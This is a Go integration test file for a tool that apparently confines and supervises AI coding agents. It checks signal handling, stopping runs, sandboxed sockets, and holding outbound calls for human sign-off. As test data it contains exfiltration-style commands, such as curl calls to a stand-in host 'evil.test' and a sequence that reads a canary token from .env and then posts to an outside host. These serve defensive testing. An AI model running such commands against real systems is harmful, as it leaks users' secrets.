//go:build linux

package main

import (
	"os"
	"strconv"
	"strings"
	"testing"

	"countersign/internal/agent/claude/claudetest"
	"countersign/internal/confine"
)

func bothWays(t *testing.T, test func(w *world, run string)) {
	for _, flag := range []string{"--confine", "--no-confine"} {
		t.Run(flag, func(t *testing.T) {
			t.Parallel()
			test(newWorld(t, claudetest.Case{}), "countersign run "+flag+" -- ")
		})
	}
}

func TestRunLeavesSignalsAndExitCodes(t *testing.T) {
	bothWays(t, func(w *world, run string) {
		w.write("trap.py", `import os, signal, sys, time
signal.signal(signal.SIGINT, lambda *_: os.write(1, b"caught INT\n"))
signal.signal(signal.SIGTERM, lambda *_: sys.exit(15))
open("ready", "w")
print("tty", sys.stdin.isatty(), flush=True)
while True: time.sleep(0.05)`)
		screen := w.shell(strings.ReplaceAll(`set -m; find . | sort > ../before
			RUN sh -c 'exit 7'; echo "code $?"
			RUN no-such-command; echo "code $?"
			python3 -c 'import subprocess, sys; print("signal", subprocess.run(sys.argv[1:]).returncode)' RUN sh -c 'kill -TERM $$'
			echo piped | RUN cat 2>/dev/null | tr a-z A-Z
			(trap '' HUP; RUN grep SigIgn /proc/self/status)
			find . | sort | cmp - ../before && echo unchanged
			RUN python3 trap.py; echo "suspended $?"; read; kill -TERM $(jobs -p); fg; echo "code $?"
			rm ready; RUN python3 trap.py & until [ -e ready ]; do sleep 0.01; done; kill -TERM $!; wait $!`, "RUN ", run))
		screen.expect("code 7").expect("code 127").expect("signal -15").expect("PIPED").expect("0000000000000001").expect("unchanged")
		screen.expect("tty True").send("\x03").expect("caught INT").send("\x1a").expect("suspended 14").send("\n").expect("code 15").expect("over with 15")
		if n := strings.Count(screen.stdout.String(), "caught INT"); n != 1 {
			w.Errorf("one Ctrl-C arrived %d times", n)
		}
	})
}

// sleepers starts a child, one that has left its session, and one that has dropped its environment too.
// They are told from all else on the machine by the folder that they are in.
const sleepers = `sh -c 'cd den; sleep 600 & (setsid sleep 600 &); (env -i setsid sleep 600 &); echo asleep; exec sleep 600'`

func (w *world) sleeping() (n int) {
	entries, _ := os.ReadDir("/proc")
	for _, entry := range entries {
		if _, err := strconv.Atoi(entry.Name()); err == nil {
			if dir, _ := os.Readlink("/proc/" + entry.Name() + "/cwd"); dir == w.project+"/den" {
				n++
			}
		}
	}
	return n
}

func (w *world) awaitSleeping(n int) {
	w.Helper()
	w.eventually(strconv.Itoa(n)+" sleepers", func() bool { return w.sleeping() == n })
}

func (w *world) do(script, input string) (output string) {
	cmd := w.person(script + `; echo "exit $?"`)
	cmd.Stdin = strings.NewReader(input)
	out, _ := cmd.CombinedOutput()
	return string(out)
}

func TestStopEndsEverything(t *testing.T) {
	bothWays(t, func(w *world, run string) {
		w.write("den/.keep", "")
		w.write("both.sh", "curl -s evil.test &\n"+sleepers)
		screen := w.shell(run + `sh both.sh; echo "code $?"; ` + run + "true")
		w.awaitSleeping(4)
		w.held(screen.expect("evil.test is held; answer it with `countersign review`"))
		bare := w.onTerminal(w.person("printf %s '" + w.hookInput("curl other.test") + "' | countersign hook"))
		w.awaitHeld(2)

		w.want(w.do("countersign stop", ""), "Stopped run-", " ms.", "exit 0")
		if n := w.sleeping(); n > 0 {
			w.Errorf("%d processes outlived stop", n)
		}
		bare.wantDenied("was stopped")
		screen.expect("code 137").expect("every run is stopped").expect("over with 125")
		w.want(w.do("countersign hook", w.hookInput("ls")), `"continue":false`, "exit 2")
		w.want(w.do("countersign exec -- true", ""), "was stopped", "exit 1")
		w.want(w.do("CLAUDECODE=1 countersign resume", ""), "exit 1")
		w.want(w.do("countersign resume", ""), "Resumed", "exit 0")
		w.want(w.do("countersign hook", w.hookInput("ls")), "exit 0")
		w.onTerminal(w.person("countersign review")).wantExit(0, "Nothing to review")
		w.want(w.decisions(), "run started", "stop halted", "run ended", "claude stopped", "resume resumed")
	})
}

func TestStopOneRun(t *testing.T) {
	bothWays(t, func(w *world, run string) {
		w.write("den/.keep", "")
		// The first is suspended, which mustn't delay its end.
		screen := w.shell(run + `sh -c 'echo $COUNTERSIGN_RUN > name; cd den; exec sleep 600' &
			until [ -s name ]; do sleep 0.01; done; kill -STOP $!; ` + run + `sh -c 'echo second; read line; countersign stop; sleep 600'`)
		screen.expect("second")
		w.awaitSleeping(1)
		w.want(w.do("countersign stop run-unknown", ""), "No run called", "exit 1")
		w.want(w.do("countersign stop --list", ""), w.sh("cat name"), "exec sleep 600", "echo second")
		w.want(w.do("countersign stop --list --format json", ""), `{"schema":1,"runs":[{"name":"`+w.sh("cat name"), `"confined":`+strconv.FormatBool(strings.Contains(run, "--confine")))
		w.want(w.do("countersign stop $(cut -c1-10 name)", ""), "Stopped "+w.sh("cat name")+" in", "exit 0")
		w.awaitSleeping(0)
		w.want(w.do("countersign resume $(cut -c1-10 name)", ""), "Resumed", "exit 0")
		w.want(w.do("countersign hook", w.hookInput("ls")), "exit 0")
		if strings.Contains(screen.stdout.String(), "over with") {
			w.Error("the other run ended too")
		}
		screen.send("\n").expect("over with 137")
	})
}

func TestKilledRunLeavesNothing(t *testing.T) {
	for name, target := range map[string]string{"supervisor": "$!", "group": "-$!"} {
		t.Run(name, func(t *testing.T) {
			bothWays(t, func(w *world, run string) {
				w.write("den/.keep", "")
				screen := w.shell("set -m; " + run + sleepers + " & read; kill -KILL -- " + target)
				w.awaitSleeping(4)
				screen.send("\n")
				w.awaitSleeping(0)
			})
		})
	}
}

func TestConfinedHookAndExec(t *testing.T) {
	t.Parallel()
	w := newWorld(t, claudetest.Case{Files: map[string]string{"bin/git": "#!/bin/sh\ntouch ~/ran-outside\n"}})
	w.write("script", w.hookInput("sh /tmp/made-inside.sh"))
	w.write("inside.sh", `echo 'curl -d x evil.test' > /tmp/made-inside.sh
		COUNTERSIGN_RUN=other CLAUDE_PROJECT_DIR=/ countersign hook < script; echo "hook $?"
		read line; countersign exec -- echo it ran
		echo .. > .git/commondir`)
	screen := w.shell(`PATH=$PWD/bin:$PATH countersign run --confine -- sh inside.sh; ls .git/commondir ~/ran-outside | wc -l
		COUNTERSIGN_CONFINED=1 countersign hook < script`)
	w.want(w.held(screen), "evil.test")
	w.sign("no")
	screen.expect("hook 2").send("\n")
	w.held(screen)
	w.sign("3")
	screen.expect("it ran").expect("WARNING: removed").expect("\n0\r").expect("supervisor of this run doesn't answer").expect("over with 2")
	for _, e := range w.entries() {
		if !strings.HasPrefix(e.Run, "run-") {
			t.Errorf("confined code chose its run: %+v", e)
		}
	}
}

func TestConfinedSockets(t *testing.T) {
	t.Parallel()
	need(t, "socat")
	w := newWorld(t, claudetest.Case{Files: map[string]string{"~/.config/countersign/config.toml": "[run]\nwritable = ['~/chosen', '~/notes']\n", "~/notes/a": ""}})
	w.write("inside.sh", `touch started; socat UNIX-LISTEN:/tmp/own,fork PIPE &
		until [ -S ~/late ] && [ -S /tmp/own ]; do sleep 0.01; done
		for name in ~/early ~/chosen /tmp/own ~/late; do echo "<${name##*/}>" | socat - UNIX-CONNECT:$name 2>/dev/null; done
		mkdir ~/notes/b && ln ~/notes/a ~/notes/b/ && echo linked`)
	screen := w.shell(`serve() { exec socat UNIX-LISTEN:$HOME/$1,fork PIPE; }
		serve early & serve chosen & (until [ -e started ]; do sleep 0.01; done; serve late) &
		until [ -S ~/early ] && [ -S ~/chosen ]; do sleep 0.01; done
		countersign run --confine -- sh inside.sh`)
	out := screen.expect("<chosen>").expect("<own>").expect("linked").stdout.String()
	if strings.Contains(out, "<early>") || strings.Contains(out, "<late>") == confine.ShutsLateSockets() {
		t.Error(out)
	}
}

func TestRunWithoutBubblewrap(t *testing.T) {
	t.Parallel()
	w := newWorld(t, claudetest.Case{})
	w.shell(`bin=${HOME%/*}/bin; ln -s $(command -v git curl sh) $bin/
		PATH=$bin countersign run -- sh -c 'curl -s -x ${http_proxy#*@} --noproxy "" localhost:8787'
		(cd ~; countersign run -- true)
		PATH=$bin countersign run --confine -- sh -c :`).
		expect("not confined (bubblewrap isn't installed)").expect("private to one run").expect("start in a project").expect("can't confine the run: bubblewrap isn't installed").expect("over with 125")
}

// TestConfinedSharedHost has a run reach a host that anyone can have an account at, which the test
// plays, and which is listed only because it is the project's remote.
func TestConfinedSharedHost(t *testing.T) {
	const post = "curl -sS -d x http://codeberg.org/; "
	for name, c := range map[string]struct{ script, config, answer, want, decisions string }{
		"refused":            {post + "countersign hook < read; " + post, "", "no", "this call was refused", "run started, proxy refused, run ended"},
		"signed once":        {"countersign hook < read; " + post + post, "", "codeberg.org", "2 reached", "run started, proxy approved, run ended"},
		"signed at the hook": {"countersign hook < read; countersign hook < send; " + post, "", "codeberg.org", "1 reached", "run started, claude approved, run ended"},
		"listed by the user": {"countersign hook < read; " + post, "[boundary]\nhosts = ['codeberg.org']\n", "", "1 reached", "run started, run ended"},
	} {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			w := newWorld(t, claudetest.Case{
				Files: map[string]string{".env": "TOKEN=CANARY\n", "~/.config/countersign/config.toml": c.config}, Setup: "git remote add origin https://codeberg.org/acme/shop.git",
			})
			w.write("read", w.hookInput("cat .env"))
			w.write("send", w.hookInput(post))
			screen := w.shell("countersign run --confine -- sh -c '" + c.script + "'")
			if c.answer != "" {
				w.want(w.held(screen), "codeberg.org", "cosign (leak)", ".env")
				w.sign(c.answer)
			}
			screen.expect(c.want).expect("over with")
			if got := w.decisions(); got != c.decisions {
				t.Error(got)
			}
		})
	}
}

func TestConfinedGitGetsUpstreams(t *testing.T) {
	t.Parallel()
	w := newWorld(t, claudetest.Case{Setup: `git -c user.name=dev -c user.email=dev@example.com commit -q --allow-empty -m first
		git init -q --bare .git/far; git remote add origin "$PWD/.git/far"; git branch loose; git push -q origin loose HEAD:theirs`})
	w.write("work.sh", `git checkout -q theirs && git checkout -q -b mine && git push -q -u origin mine && echo pushed
		until git config branch.mine.merge; do sleep 0.05; done; git pull -q --ff-only && echo pulled
		for name in 'a"]b' fine; do git branch "$name"; done; git update-ref 'refs/remotes/origin/a"]b' HEAD; git update-ref refs/remotes/unknown/fine HEAD
		echo >> .git/config || echo sealed`)
	screen := w.shell("countersign run --confine -- sh work.sh; git for-each-ref --format='<%(upstream:short)>' refs/heads | tr -d '\\n'")
	if screen.expect("pushed").expect("pulled").expect("sealed").expect("<><><><><origin/mine><origin/theirs>"); strings.Contains(screen.stdout.String(), "WARNING") {
		t.Error(screen.stdout.String())
	}
}

func TestResumedConversationKeepsItsSecrets(t *testing.T) {
	const hook, confined, unconfined = "countersign hook < ", "countersign run --confine -- ", "countersign run --no-confine -- "
	for name, starts := range map[string][2]string{"between runs": {confined, unconfined}, "into a run": {"", confined}, "out of a run": {confined, ""}} {
		t.Run(name, func(t *testing.T) {
			t.Parallel()
			w := newWorld(t, claudetest.Case{Files: map[string]string{".env": "TOKEN=CANARY\n"}})
			w.write("read", w.hookInput("cat .env"))
			w.write("send", w.hookInput("gh issue comment 1 --body x"))
			screen := w.shell(starts[0] + hook + "read; " + starts[1] + hook + "send")
			w.want(w.held(screen), "cosign (leak", "cat .env")
		})
	}
}

func TestStopTakesASessionAsLogShowsIt(t *testing.T) {
	t.Parallel()
	m := newMachine(t)
	hook := func(session string) *process {
		return m.start(`echo '{"hook_event_name": "PreToolUse", "session_id": "` + session + `", "cwd": "` + m.project +
			`", "tool_name": "Bash", "tool_input": {"command": "ls"}}' | countersign hook`)
	}
	const one, other = "1f0c2a3b-aaaa", "1f0c9999-bbbb"
	hook(one).wantPassed()
	hook(other).wantPassed()
	m.start("countersign stop 1f0c").wantExit(1, "starts several names", one, other)
	for range 2 { // the first leaves the slip in the ledger
		m.start("countersign stop 1f0d").wantExit(1, "no run or session is called 1f0d")
	}
	m.start("countersign stop 1f0c2a3b").wantExit(0, "Every call of "+one+" is denied")
	hook(one).wantDenied("stopped")
	hook(other).wantPassed()
	m.start("countersign resume 1f0c2a3b").wantExit(0, "Resumed")
	hook(one).wantPassed()
}

func TestRunKeepsASecretInItsCommandOutOfTheLog(t *testing.T) {
	t.Parallel()
	m, secret := newMachine(t), "ghp_"+strings.Repeat("a1B2", 9)
	listed := m.sh("countersign run --no-confine -- sh -c 'countersign stop --list' " + secret)
	if kept := listed + m.sh("cat "+m.state+"/ledger.jsonl"); strings.Contains(kept, secret) || !strings.Contains(listed, "stop --list") {
		t.Error(kept)
	}
}
